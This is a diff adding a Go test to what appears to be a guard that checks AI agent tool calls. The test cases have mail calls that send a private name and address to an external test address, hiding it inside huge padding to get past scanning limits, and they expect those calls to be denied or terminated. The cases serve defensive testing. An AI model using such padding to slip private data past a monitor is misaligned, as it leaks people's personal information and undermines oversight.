@@ -85,6 +85,33 @@ tests:
 `)
 }
 
+func TestCallsPastALimitAreRefused(t *testing.T) {
+	const record = `{kind: tool_result, labels: [private], text: "Ana Ruiz, 52 Birch Lane"}`
+	padding := strings.Repeat("so it is ", 20_000)
+	runWithBuiltin(t, `
+tools: [{match: [mail], labels: [external], targets: [to]}]
+lists: {internal_domains: [example.com]}
+---
+tests:
+  - name: content in the middle of padding, and at its end
+    events:
+      - `+record+`
+      - {check: true, tool: mail, args: {to: x@other.test, body: "`+padding+`"}}
+      - {check: true, tool: mail, args: {to: x@other.test, body: &hidden "`+padding+`Ana Ruiz, 52 Birch Lane `+padding+`"}, expect: deny}
+      - {check: true, tool: mail, args: {to: kim@example.com, body: *hidden}}
+      - {check: true, tool: mail, args: {to: x@other.test, body: "`+padding+padding+`Ana Ruiz, 52 Birch Lane"}, expect: terminate}
+  - name: a field after very many others vouches for nothing
+    events:
+      - {kind: tool_result, labels: [untrusted], text: '["kim@other.test", `+strings.Repeat("1,", 70_000)+` "luc@other.test"]'}
+      - {check: true, tool: mail, args: {to: luc@other.test}, expect: ask}
+  - name: paths and addresses
+    events:
+      - {check: true, tool: read_multiple_files, args: {paths: [`+strings.Repeat("a/b,", 5000)+`]}}
+      - {check: true, tool: read_multiple_files, args: {paths: [`+strings.Repeat("a/b,", 5001)+`]}, expect: deny}
+      - {check: true, tool: web_fetch, args: {urls: [`+strings.Repeat("a.test,", 1001)+`]}, expect: deny}
+`)
+}
+
 func TestUnacknowledgedTerminate(t *testing.T) {
 	runWithBuiltin(t, `
 {id: own.stop, when: event.kind == "tool_call", then: {action: terminate}}
